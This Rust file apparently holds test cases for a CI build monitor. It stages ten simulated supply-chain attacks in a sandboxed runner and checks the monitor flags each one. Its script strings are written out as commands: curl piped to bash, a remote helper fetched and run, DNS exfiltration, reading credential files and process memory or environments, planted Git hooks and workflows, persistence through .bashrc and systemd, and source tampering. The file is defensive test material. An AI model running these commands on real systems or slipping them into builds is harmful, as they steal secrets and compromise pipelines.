//! Harmless stand-ins for what attacks on builds have done, each in a real runner's job under
//! default settings. They read made-up credentials, and only processes of that runner.

use runprint_model::v1::Profile;
use runprint_policy::{Outcome, Policy, Verdict};
use runprint_render::stated;
use runprint_rig::{Rig, registry::NPM_HOST, runner::Job};
use serde_json::json;

use crate::{Bench, Describe, head_of};

const PACKAGE: &str = "`npm:tiny-color@2.0.1`";

pub struct Incident {
    pub id: &'static str,
    pub title: &'static str,
    /// Shell, which is the package's `postinstall` unless the incident names a step.
    script: &'static str,
    culprit: Culprit,
    /// One of the comment's first lines must have all of these.
    told: &'static [&'static str],
}

#[derive(PartialEq, Eq)]
enum Culprit {
    Package,
    Step,
    Action,
}

pub const INCIDENTS: [Incident; 10] = [
    Incident {
        id: "B1",
        title: "An install script reaches a new host",
        script: "curl -s https://collector.test/",
        culprit: Culprit::Package,
        told: &[PACKAGE, "reached **`collector[.]test`**"],
    },
    Incident {
        id: "B2",
        title: "It downloads a program from a known host, and runs it",
        script: "curl -so helper https://registry.test/helper; chmod +x helper; ./helper nothing",
        culprit: Culprit::Package,
        told: &[PACKAGE, "ran a program that the job wrote: **`helper`**", "written by `curl of npm:tiny-color@2.0.1`"],
    },
    Incident {
        id: "B3",
        title: "A fetched shell script posts to a bare address",
        script: "curl -s https://registry.test/upload.sh | bash",
        culprit: Culprit::Step,
        told: &["reached **`198.51.100.66`**", "step `Report`"],
    },
    Incident {
        id: "B4",
        title: "Data leaves in DNS questions only",
        script: "for n in $(seq 40); do getent hosts made-up-$n.collector.test || :; done",
        culprit: Culprit::Package,
        told: &[PACKAGE, "looked up 40 names like **`*.collector[.]test`**"],
    },
    Incident {
        id: "B5",
        title: "An action reads the Worker's memory, and prints to the log",
        script: "start=$(head -1 /proc/$WORKER/maps | cut -d- -f1); dd if=/proc/$WORKER/mem bs=1 count=4 skip=$((0x$start))",
        culprit: Culprit::Action,
        told: &["`action:acme/changed-files@v1` read or steered the memory of **`Runner.Worker`**"],
    },
    Incident {
        id: "B6",
        title: "An install script reads many credentials, then uses a known host",
        script: "cd; cat .aws/credentials .ssh/id_ed25519 .kube/config .docker/config.json .config/gh/hosts.yml .netrc >/dev/null
            node -e \"fetch('https://registry.test/')\"",
        culprit: Culprit::Package,
        told: &[PACKAGE, "**`aws`**, **`docker`**, **`gh`**, **`kubeconfig`**, **`netrc`**, **`ssh`**"],
    },
    Incident {
        id: "B7",
        title: "It reads other processes' environments",
        script: "cat /proc/[0-9]*/environ >/dev/null || :",
        culprit: Culprit::Package,
        told: &[PACKAGE, "read the environment of **`Runner.Listener`**, **`Runner.Worker`**"],
    },
    Incident {
        id: "B8",
        title: "It adds a workflow and a Git hook",
        script: "cd $GITHUB_WORKSPACE; echo 'on: push' >.github/workflows/extra.yml; echo : >.git/hooks/pre-push",
        culprit: Culprit::Package,
        told: &[PACKAGE, "`.git/hooks/pre-push`, `.github/workflows/extra.yml`"],
    },
    Incident {
        id: "B9",
        title: "It persists in four places",
        script: "cd; mkdir -p .config/systemd/user .local/lib/python3/site-packages; echo : >>.bashrc
            echo >.config/systemd/user/a.service; echo >.local/lib/python3/site-packages/a.pth
            echo >>$GITHUB_WORKSPACE/../../../.env",
        culprit: Culprit::Package,
        told: &[PACKAGE, "**`python-startup`**, **`runner`**, **`shell-startup`**, **`systemd`**"],
    },
    Incident {
        id: "B10",
        title: "A source file is changed between checkout and build",
        script: "sed -i s/start/stop/ $GITHUB_WORKSPACE/src/app.js",
        culprit: Culprit::Package,
        told: &[PACKAGE, "changed a sensitive file: **`source`** · `src/app.js`"],
    },
];

#[derive(Debug)]
pub struct Noticed {
    /// The comment's list of what is new, without the job.
    pub lines: Vec<String>,
    /// On that comment.
    pub gate: Outcome,
    pub is_caught: bool,
}

/// In the order of [`INCIDENTS`]. It moves this thread into a rig's namespaces.
pub fn try_out() -> Vec<Noticed> {
    let bench = Bench::start(Rig::start(), &[]);
    bench
        .dns
        .host("git.test", "198.51.100.30")
        .host("collector.test", "198.51.100.66");
    bench.publish_git("app", &[]);
    bench.publish_npm(&json!({ "name": "tiny-color", "version": "2.0.0" }), &[]);
    let helper = std::fs::read(bench.path("prober")).expect("read the program");
    bench.web.put("/helper", "application/octet-stream", helper);
    bench.web.put(
        "/upload.sh",
        "text/plain",
        "curl -s -d made-up http://198.51.100.66/",
    );
    let base = bench.real_job(&job(&bench, None));
    INCIDENTS
        .iter()
        .map(|it| notice(it, &bench.real_job(&job(&bench, Some(it))), &base))
        .collect()
}

fn job(rig: &Rig, incident: Option<&Incident>) -> Job {
    let script_of = |culprit| {
        incident
            .filter(|it| it.culprit == culprit)
            .map(|it| it.script)
    };
    let version = script_of(Culprit::Package).map_or("2.0.0", |script| {
        let manifest = json!({ "name": "tiny-color", "version": "2.0.1", "scripts": { "postinstall": "sh setup.sh" } });
        rig.publish_npm(&manifest, &[("setup.sh", script)]);
        "2.0.1"
    });
    let action = format!(
        "require('child_process').execSync({:?}, {{env: {{...process.env, WORKER: process.ppid}}}})",
        script_of(Culprit::Action).unwrap_or(":")
    );
    let made_up = "mkdir .aws .ssh; echo made-up | tee .aws/credentials .ssh/id_ed25519";
    let mut job = Job::new()
        .run("Check out", "git clone -q https://git.test/git/app .")
        .uses(
            "Changed files",
            "acme/changed-files",
            &[
                ("action.yml", "runs: {using: node20, main: index.js}"),
                ("index.js", &action),
            ],
        )
        .run(
            "Install",
            &format!("(cd; {made_up}); echo {{}} >package.json; npm install tiny-color@{version}"),
        )
        .run(
            "Report",
            &format!(
                "curl -s https://{NPM_HOST}/; {}",
                script_of(Culprit::Step).unwrap_or(":")
            ),
        );
    // So that it can see no process but the runner's.
    job.has_own_pid_namespace = true;
    job
}

fn notice(incident: &Incident, profile: &Profile, base: &Profile) -> Noticed {
    let (comment, commit) = (profile.comment(Some(base)), head_of(profile, None).commit);
    let gate = Verdict::new(
        stated::evidence("comment", comment.as_bytes(), &commit, None),
        &Policy::default(),
    )
    .outcome;
    let lines = comment
        .lines()
        .filter_map(|line| line.strip_prefix("* ")?.split(" · job ").next());
    let lines: Vec<_> = lines.map(str::to_owned).collect();
    let is_told = lines
        .iter()
        .any(|line| incident.told.iter().all(|part| line.contains(part)));
    Noticed {
        lines,
        gate,
        is_caught: is_told && gate == Outcome::Hold,
    }
}
